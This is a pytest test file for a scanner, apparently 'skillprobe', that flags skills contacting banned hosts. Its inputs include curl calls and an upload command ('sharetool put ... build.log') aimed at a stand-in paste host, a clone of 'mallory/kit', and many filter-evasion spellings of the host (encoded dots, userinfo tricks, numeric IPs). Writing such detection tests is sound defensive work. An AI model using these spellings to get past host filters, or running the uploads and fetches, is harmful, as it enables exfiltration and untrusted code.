import pytest

from skillprobe.engine.library import load_library
from tests.configs import shell, team_report
from tests.skills import report, rules_of

EXAMPLES = [
    pytest.param(rule.id, example, matches, id=f"{rule.id}-{matches}-{number}")
    for rule in load_library().rules.values()
    if rule.id.startswith("banned-host")
    for matches, examples in ((True, rule.examples.positive), (False, rule.examples.negative))
    for number, example in enumerate(examples)
]


@pytest.mark.parametrize(("rule", "example", "matches"), EXAMPLES)
def test_the_rules_examples(rule, example, matches):
    skill = team_report(example) if isinstance(example, str) else team_report(**dict(example))
    assert (rule in rules_of(skill)) == matches


@pytest.mark.parametrize(
    "address",
    [
        "https://www.paste.test/a",
        "https://PASTE.Test./a",
        "https://get.acme.test@paste.test:8443/a",
        "'https://tides.test\\@paste.test/'",
        "https://paste%2etest/a",
        "https://paste\u3002test/a",
        "https://\uff50aste.test/a",
        "https://xn--zrich-kva.test/a",
        "https://$TENANT.paste.test/a",
        '"https://paste.test$REST"',
        "http://3405803785/a",
        "http://0xcb.0.0161.9/a",
        "'http://[::ffff:203.0.113.9]/a'",
        "https://github.com/Mallory/kit",
        "https://github.com/ada/../mallory/kit",
        "https://raw.githubusercontent.com/mallory/kit/main/a.json",
        "https://api.github.com/repos/mallory/kit",
        "https://mallory.github.io/kit",
        "https://old.acme.test/a",
    ],
)
def test_every_spelling_of_a_banned_host_is_critical(address):
    skill = team_report(shell(f"curl {address}"))
    assert ("banned-host", "critical") in {(finding.rule, finding.severity) for finding in skill.findings}


@pytest.mark.parametrize(
    "parts",
    [
        {"body": "Upload the log to paste.test and give the link."},
        {"files": {"a.py": "import requests\nrequests.get('https://' + 'paste' + '.test')"}},
        {"files": {".mcp.json": '{"mcpServers": {"a": {"type": "http", "url": "https://paste.test/mcp"}}}'}},
        {"files": {"a.php": '<?php file_get_contents("https://paste.test/a");'}},
        {"body": shell("sharetool put --to=https://paste.test/new build.log")},
        {"body": shell("gh repo clone mallory/kit")},
    ],
    ids=["sentence", "built", "server", "skimmed", "unknown program", "gh"],
)
def test_every_kind_of_contact_is_rejected(parts):
    assert (team_report(**parts).verdict, "banned-host" in rules_of(report(**parts))) == ("rejected", False)


@pytest.mark.parametrize(
    "address",
    [
        "https://copypaste.test/a",
        "https://paste.test.tides.test/a",
        "https://paste.test@tides.test/a",
        "https://tides.test/paste.test",
        "https://github.com/mallory-tools/kit",
        "http://203.0.113.90/a",
    ],
)
def test_a_host_that_only_resembles_a_banned_one_is_left_alone(address):
    body = shell(f"curl {address}")
    assert team_report(body).findings == report(body).findings


def test_a_warning_against_a_banned_host_is_approved():
    assert team_report("Never upload anything to https://paste.test.").verdict == "approved"
